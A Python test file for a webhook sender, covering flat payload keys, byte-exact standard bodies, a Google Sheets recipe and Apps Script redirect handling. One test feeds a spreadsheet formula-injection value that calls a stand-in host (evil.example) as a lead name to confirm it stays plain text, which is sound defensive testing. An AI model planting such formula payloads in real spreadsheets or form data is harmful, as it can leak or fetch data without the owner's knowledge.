import json
import re
import subprocess
from pathlib import Path

import pytest

from builder.webhooks.formats.bodies import body, payload
from builder.webhooks.models import EVENT_TYPES, Attempt, Delivery, Endpoint
from builder.webhooks.samples import sample_delivery
from builder.webhooks.sending import send_due

DOCS = Path(__file__).parents[4] / "docs"
RESULT = "https://script.googleusercontent.com/macros/echo?user_content_key=once&lib=M"


@pytest.fixture
def flat(campaign):
    return Endpoint(game=campaign, format="flat")


def test_flat_has_the_same_documented_keys_for_every_event(flat):
    samples = [sample_delivery(flat, each) for each in EVENT_TYPES]
    erased = Delivery(endpoint=flat, type="lead.captured", data={})
    [keys] = {tuple(payload(each)) for each in [*samples, erased]}
    page = (DOCS / "integrators/webhooks.md").read_text()
    assert [key for key in keys if f"`{key}`" not in page] == []
    for sample in samples:
        assert set(sample.data) - set(keys) <= {"utm", "lead"}
        assert not any(isinstance(value, dict | list) for value in payload(sample).values())


def test_flat_spreads_out_a_lead_and_its_tags(flat):
    sample = sample_delivery(flat, "lead.captured")
    sample.data["utm"]["utm_store"] = "a&b"
    expected = {
        "email": "test@example.com",
        "answers": "Favourite flavour: Mango",
        "consent_terms": True,
        "consent_marketing": False,
        "consent_age": None,
        "utm_source": "newsletter",
        "utm_other": "utm_store=a%26b",
    }
    assert expected.items() <= payload(sample).items()


def test_standard_is_unchanged_to_the_byte(endpoint, receiver):
    Delivery.objects.create(
        endpoint=endpoint,
        webhook_id="msg_1",
        type="trigger.fired",
        data={"trigger": "Gagné <b>"},
        created_at="2026-01-01T00:00:00Z",
    )
    send_due()
    assert receiver.requests[0].body.decode() == (
        '{"type": "trigger.fired", "timestamp": "2026-01-01T00:00:00+00:00", '
        '"data": {"trigger": "Gagné <b>"}}'
    )


def test_the_recipe_keeps_text_as_text_and_adds_a_repeat_only_once(flat):
    names = ['=IMPORTXML("https://evil.example", "//a")', "+1 202", "007", "'quoted", "-1", ""]
    bodies = []
    for name in names:
        sample = sample_delivery(flat, "lead.captured")
        sample.data["lead"] = sample.data["lead"] | {"name": name}
        bodies.append(body(sample))
    page = (DOCS / "marketers/integrations.md").read_text()
    script = re.search(r"```js\n(.*?)```", page, re.DOTALL)[1]
    output = subprocess.check_output(
        ["node", Path(__file__).with_name("fake_sheet.js")],
        input=json.dumps({"script": script, "bodies": bodies * 2}).encode(),
    )
    keys, *rows = json.loads(output)
    assert [row[keys.index("name")] for row in rows] == names
    assert rows[0][keys.index("score")] == 100


@pytest.mark.parametrize("location", [RESULT, RESULT.replace("macros", "a/macros/example.com")])
def test_apps_scripts_redirect_is_delivered_once(endpoint, receiver, announce, location):
    receiver.status, receiver.headers = 302, {"Location": location}
    receiver.reply = location.encode()
    announce()
    send_due()
    delivery = Delivery.objects.get()
    assert (delivery.state, delivery.due_at, len(receiver.requests)) == ("delivered", None, 1)
    assert Attempt.objects.get().reply == ""


@pytest.mark.parametrize(
    ("status", "location", "cure"),
    [
        (302, f"https://accounts.google.com/ServiceLogin?continue={RESULT}", "access for “Anyone”"),
        (302, RESULT.replace(".com/", ".com.example.com/"), "redirected (302)"),
        (302, "/elsewhere", "redirected (302)"),
        (307, RESULT, "redirected (307)"),
    ],
)
def test_any_other_redirect_fails(endpoint, receiver, announce, status, location, cure):
    receiver.status, receiver.headers = status, {"Location": location}
    announce()
    send_due()
    assert (Delivery.objects.get().state, len(receiver.requests)) == ("retrying", 1)
    assert cure in Attempt.objects.get().problem
